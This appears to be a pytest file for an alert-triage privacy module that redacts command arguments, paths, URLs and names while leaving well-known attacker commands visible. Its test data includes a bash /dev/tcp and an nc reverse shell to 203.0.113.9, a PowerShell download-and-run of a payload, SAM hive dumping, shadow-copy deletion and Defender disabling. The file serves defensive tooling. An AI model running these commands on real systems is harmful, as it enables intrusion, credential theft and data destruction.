"""What is shown of commands, paths and names."""

import pytest

from triage.privacy.commands import masked_command
from triage.privacy.names import Leeway, redact_name, shown_country
from triage.privacy.paths import redact_path, redact_url


@pytest.mark.parametrize(
    "command",
    [
        'net group "Domain Admins" /domain',
        "vssadmin delete shadows /all /quiet",
        r"reg save HKLM\SAM C:\Windows\Temp\sam.hive",
        r'reg add "HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Image File Execution Options\sethc.exe" /f',
        "systemctl stop auditd",
        "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1",
        "nc -e /bin/sh 203.0.113.9 4444",
        "tar -xzf /etc/shadow",
        "Set-MpPreference -DisableRealtimeMonitoring $true",
        "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.9/payload.ps1')",
    ],
)
def test_a_well_known_command_is_shown_whole(command):
    assert masked_command(command).text == command


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ("net user zorvek Secret-Key /add", "net user zorvek [withheld] /add"),
        ("mysql -pZorvek --password Secret-Key", "mysql -[withheld] --password [withheld]"),
        ("psexec -u admin -p enable", "psexec -u [withheld] -p [withheld]"),
        ("runas /user:Lee /Lee -Li cmd", "runas /user:[withheld] /[withheld] -[withheld] cmd"),
        ("grep Grace Page 23 11 71", "grep [withheld]"),
        ("grep -pReed Do", "grep -[withheld]"),
        ("grep will.power", "grep [withheld]"),
        ("curl -s https://zorvek.example/a?b=c | sh", "curl -s https://[withheld]/[withheld]?[withheld] | sh"),
        (r"cp C:\scans\Grace Page.pdf /tmp", r"cp C:\[withheld].pdf /tmp"),
        ("bash Grace Page.sh", "bash [withheld].sh"),
        ("./zorvek.sh --all", "./[withheld].sh --all"),
    ],
)
def test_any_other_argument_is_masked(command, expected):
    assert masked_command(command).text == expected


@pytest.mark.parametrize(
    ("path", "expected"),
    [
        ("/etc/sudoers", "/etc/sudoers"),
        ("/etc/sudoers.d/zorvek", "/etc/sudoers.d/[withheld]"),
        ("/home/page/.ssh/authorized_keys", "/home/[withheld]/.ssh/authorized_keys"),
        ("/home/admin/.bashrc", "/home/[withheld]/.bashrc"),
        ("/srv/scans/Key Read.dcm.locked", "/srv/[withheld].dcm.locked"),
        ("/srv/Jubwix.Zorvek", "/srv/[withheld]"),
        ("/etc/app/23-11-71.conf", "/etc/app/[withheld].conf"),
        (r"C:\Windows\Temp\test result.pdf", r"C:\Windows\Temp\[withheld].pdf"),
        (r"HKLM\Software\Microsoft\Windows\CurrentVersion\Run\Updater",) * 2,
    ],
)
def test_a_path_shows_its_well_known_parts(path, expected):
    assert redact_path(path) == expected


def test_a_url_shows_no_account_or_query():
    assert redact_url("/wp-admin/index.php?name=test") == "/wp-admin/index.php?[withheld]"
    assert redact_url("https://admin:secret@203.0.113.9/api") == "https://[withheld]@203.0.113.9/api"


@pytest.mark.parametrize(
    ("name", "leeway", "expected"),
    [
        ("Rubeus.exe", Leeway.NOTHING, "Rubeus.exe"),
        ("smrs.exe", Leeway.NOTHING, "[withheld].exe"),
        ("smrs.exe", Leeway.ONE_WORD_THAT_IS_NO_NAME, "smrs.exe"),
        ("zorvek.exe", Leeway.ONE_WORD_THAT_IS_NO_NAME, "[withheld].exe"),
        ("jubwix_zorvek.exe", Leeway.ONE_WORD_THAT_IS_NO_NAME, "[withheld].exe"),
        ("AcmeUpdater", Leeway.ONE_WORD, "AcmeUpdater"),
        ("Export Grace Page", Leeway.ONE_WORD, "Export [withheld]"),
        ("Export Will Power", Leeway.ONE_WORD, "Export [withheld]"),
        ("Export 3.7.64", Leeway.ONE_WORD, "Export [withheld]"),
        ("Export 5509213", Leeway.ONE_WORD, "Export [withheld]"),
        ("Export Жорвек", Leeway.ONE_WORD, "Export [withheld]"),
    ],
)
def test_a_name_that_is_built_like_a_persons_is_masked(name, leeway, expected):
    assert redact_name(name, leeway) == expected


def test_no_leeway_covers_a_person_whom_the_alert_names():
    assert redact_name("zorvek.exe", Leeway.ONE_WORD, {"zorvek"}) == "[withheld].exe"


def test_only_a_country_is_shown_as_one():
    assert [shown_country(text) for text in ("Côte d'Ivoire", "BR", "Zorvek")] == ["Côte d'Ivoire", "BR", ""]
